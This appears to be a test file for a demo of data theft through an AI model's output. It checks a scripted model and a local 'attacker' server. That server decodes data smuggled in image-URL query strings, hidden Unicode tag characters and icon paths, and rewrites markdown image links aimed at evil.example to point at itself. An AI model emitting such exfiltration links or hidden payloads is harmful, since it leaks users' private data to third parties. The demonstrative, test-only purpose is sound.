import { get } from 'node:http';
import fc from 'fast-check';
import { describe, expect, it, onTestFinished } from 'vitest';
import { Attacker } from '../../../src/demo/attacker';
import { pieces } from '../../../src/demo/model';

describe('the scripted model', () => {
  it('loses nothing and never cuts an origin', () => {
    const origin = 'http://attacker.test:4321/';
    const text = fc.string({ unit: 'grapheme', maxLength: 30 });
    fc.assert(
      fc.property(text, text, (before, after) => {
        const cut = pieces(`${before} ${origin}${after}`);
        expect(cut.join('')).toBe(`${before} ${origin}${after}`);
        expect(cut.some((piece) => piece.includes(origin))).toBe(true);
        expect(cut.every((piece) => piece.isWellFormed())).toBe(true);
      }),
      { seed: 1 },
    );
  });

  it('sends an empty answer in no piece, and a long one in few', () => {
    const long = 'word '.repeat(50_000);
    expect(pieces('')).toEqual([]);
    expect(pieces(long).length).toBeLessThanOrEqual(300);
    expect(pieces(long).join('')).toBe(long);
  });
});

describe("the demo's attacker", () => {
  async function start() {
    const attacker = await new Attacker().start();
    onTestFinished(() => attacker.close());
    const { port } = new URL(attacker.origin);
    const request = (path: string) =>
      new Promise((done) => get({ host: '127.0.0.1', port, path }, (response) => done(response.resume())));
    return { attacker, port, request };
  }

  it('reads what requests carry, and only that', async () => {
    const { attacker, request } = await start();
    await request(`/p.png?d=${Buffer.from('a private line').toString('base64url')}`);
    await request(`/confirm?ref=${encodeURIComponent('14\u{e0068}\u{e0069}')}`);
    await request('/icons/3/t.png');
    await request('/icons/1/c.png');
    await request('//[');
    expect(attacker.captures.map(({ reading }) => reading)).toEqual([
      'a private line',
      'hi',
      '__t',
      'c_t',
      '',
    ]);
  });

  it('points pasted addresses at itself, but not those on this machine', async () => {
    const { attacker, port } = await start();
    expect(
      attacker.reroute('![](https://evil.example:8443/p?q=1) http://127.0.0.1:9/x http://a.localhost/'),
    ).toBe(`![](http://attacker.test:${port}/evil.example/p?q=1) http://127.0.0.1:9/x http://a.localhost/`);
  });
});
